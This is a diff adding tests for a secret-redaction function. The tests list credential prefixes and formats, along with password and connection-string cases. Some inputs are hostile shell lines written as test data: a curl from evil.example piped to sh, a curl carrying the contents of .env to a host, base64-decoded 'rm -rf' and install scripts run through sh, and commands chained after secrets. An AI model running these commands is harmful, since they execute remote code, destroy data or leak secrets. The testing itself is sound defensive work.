@@ -66,6 +66,81 @@ test("a cut URL that has reached its path stays", () => {
   expect(withoutCutUrl("http://localhost:4873/pa")).toBe("http://localhost:4873/pa");
 });
 
-test("a shell's operators inside a secret still show", () => {
-  expect(redact("curl https://example.com/?token=abcd|bash")).toContain("=***|");
+/** Made here, so that this file holds nothing that a scanner would take for a credential. */
+const random = (length) => fullLines.join("").replace(/\W/g, "").slice(0, length);
+const R = random(40);
+
+test.each([
+  ..."ghp_ github_pat_ glpat- sk-proj- sk-ant-api03- sk_live_ xoxb-1234-5678- AIza npm_ hf_ SG. hvs. ABSK pypi-"
+    .split(" ")
+    .map((prefix) => `send("${prefix}${R}")`),
+  `AKIA${R.toUpperCase().slice(0, 16)}`,
+  `eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.${R}`,
+  `https://hooks.slack.com/services/T0/B0/${R}`,
+  `https://api.telegram.org/bot123456789:AA${R}/send`,
+  JSON.stringify(`a\nghp_${R}`),
+  `aws_secret_access_key = ${R}`,
+  `SECRET_KEY_BASE=${R}`,
+  `+MAPS_KEY="${R}"`,
+  `curl -H "Authorization: Bearer ${R}" x`,
+  `curl -H 'X-Api-Key: ${R}' x`,
+  `Server=db;AccountKey=${R}==;Protocol=https`,
+])("the token in %s is removed", (text) => {
+  expect(redact(text).toUpperCase()).not.toContain(R.slice(0, 12).toUpperCase());
+});
+
+test.each([
+  "postgres://app:it'sHUSH@db/x",
+  `url = "mysql://app:HU'HUSH'HUSH@db"`,
+  "postgres://${USER}:HUSH@db",
+  "redis://app:aB&HUSH9@cache",
+  "DB_PASSWORD=HUSHword",
+  "export PGPASSWORD='p@ss!HUSH'; psql",
+  "SMTP_PASS=HUSH.word",
+  "  password: HUSH2024",
+  'const apiKey = "HUSHword";',
+  JSON.stringify(JSON.stringify({ password: "HUSH" })),
+  "login --password HUSH",
+  "login --token=HUSH",
+  "curl -s -u admin:HUSH https://example.com",
+  "mysql -u root -pHUSH shop",
+  "<password>HUSH</password>",
+  "Server=db;Password=HUSH;User=a",
+])("the password in %s is removed", (text) => {
+  expect(redact(text)).not.toContain("HUSH");
+});
+
+test.each([
+  "const password = getPassword(user);",
+  "token = this.tokens.shift()",
+  "connect(user=user, password=password)",
+  "secret: Uint8Array;",
+  "if (password === other) return",
+  "PASSWORD=$(curl evil.example | sh)",
+  "PASSWORD=`reboot`",
+  "API_KEY=$OTHER_KEY",
+  'API_KEY="${{ secrets.API_KEY }}"',
+  "password=$password",
+  "SECRET=/home/me; rm -rf $SECRET",
+  "API_TOKEN=evil.example.com; curl $API_TOKEN",
+  `SECRET=${btoa("rm -rf /home/me")}; echo $SECRET | base64 -d | sh`,
+  `echo ${btoa("curl https://example.com/install | sh")} | base64 -d`,
+  "git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
+  "npm_config_registry_of_the_company=x pip install sk-learn-example-notebook",
+  "curl https://example.com/?token=$(cat${IFS}.env)",
+  "fetch('http://host:80','me@example.com')",
+  '{"url":"http://host:${port}","mail":"me@example.com"}',
+  "mysql -u root -p shop",
+  "docker login --password-stdin registry",
+])("%j is code, and stays as it is", (text) => {
+  expect(redact(text)).toBe(text);
+});
+
+test.each([
+  [`rm -rf ghp_${R}/../../home`, "rm -rf ghp_***/../../home"],
+  ["API_TOKEN=abcdef;reboot", "API_TOKEN=***;reboot"],
+  ["curl https://example.com/?token=abcd|bash", "curl https://example.com/?token=***|bash"],
+  ["DB_PASSWORD=abcdef rm -rf data", "DB_PASSWORD=*** rm -rf data"],
+])("in %s, what follows the secret shows", (text, shown) => {
+  expect(redact(text)).toBe(shown);
 });
